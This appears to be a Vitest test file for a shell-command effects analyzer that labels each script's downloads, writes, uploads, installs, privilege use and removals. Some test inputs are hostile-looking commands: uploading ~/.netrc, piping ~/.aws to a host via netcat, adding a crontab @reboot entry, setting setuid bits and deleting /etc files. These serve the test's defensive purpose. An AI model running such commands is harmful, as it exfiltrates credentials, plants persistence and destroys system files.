import { expect, test } from "vitest";
import { effectsOf } from "../support.js";

test.each([
  ["curl -fsSLo /opt/a URL/a", "download URL/a", "write /opt/a"],
  ["wget -SqO /dev/null URL/a", "download URL/a"],
  ["curl -s URL/l | wget -qi -", "download *", "download URL/l"],
  ["curl -T ~/.netrc URL/u", "read ~/.netrc", "upload URL/u"],
  ["tar c ~/.aws | nc example.invalid 1", "read ~/.aws", "upload example.invalid:1"],
  ["git clone URL/r.git ~/.r", "download URL/r.git", "write ~/.r"],
  ['git clone URL/r.git "$(tool root)/r"', "download URL/r.git", "unknown tool", "write */r"],
  ["sudo -E apt-get install -y a b", "package# a", "package# b", "privilege sudo"],
  ["su -c 'useradd -r -s /bin/false a'", "account# a", "privilege su"],
  ["python3 -m pip install a; uv tool install b; pacman -S c", "package a", "package b", "package c"],
  ["python3 -m venv ~/.v", "write ~/.v"],
  ["docker pull a/b; docker run a/b", "download a/b", "run-download a/b"],
  ["systemctl enable --now a; update-rc.d b defaults", "service a", "service b"],
  ['(crontab -l; echo "@reboot /opt/a") | crontab -', "service cron @reboot /opt/a", "unknown a"],
  ['echo "@reboot touch $PWD/b" | crontab -', "service cron @reboot touch */b"],
  ["chmod u+s /opt/a", "privilege /opt/a", "write /opt/a"],
  ["curl URL/k | gpg --dearmor -o /etc/a.gpg", "download URL/k", "write /etc/a.gpg"],
  ["sed -i '' '/a b/d' ~/.zshrc", "profile ~/.zshrc", "read ~/.zshrc"],
  ["cd; gpg --list-keys A; touch a", "write ~/a"],
  ['rsync a "$none"; touch f; cp f/g/h b; touch /opt/a', "write /opt/a"],
  ["ssh-keygen -f ~/.ssh/k", "write ~/.ssh/k", "write ~/.ssh/k.pub"],
  ["openssl req -out /etc/a.crt -keyout /etc/a.key", "write /etc/a.crt", "write /etc/a.key"],
  ["env -C /etc touch a; env -S 'rm /etc/b'", "remove /etc/b", "write /etc/a"],
  ["xterm -e 'rm /etc/a'; screen -dmS s rm /etc/b", "remove /etc/a", "remove /etc/b"],
  ["find . -fprint /etc/a; find /opt/b -name '*.so' -delete", "remove /opt/b/*.so", "write /etc/a"],
  ["cp -r ./* /opt/a/; cp -R A.app /Applications", "write /Applications/A.app", "write /opt/a/*"],
  ['touch "$(getent passwd a | cut -d: -f6)/.a"', "write /home/*/.a"],
  ["ip addr; lsb_release -a; date -s 2000-01-01; hostname a", "system date -s 2000-01-01", "system hostname a"],
  ["awk 'BEGIN { system(\"a\") }'", "unknown awk"],
])("%s", async (script, ...expected) => {
  expect(await effectsOf(script)).toEqual(expected.sort());
});
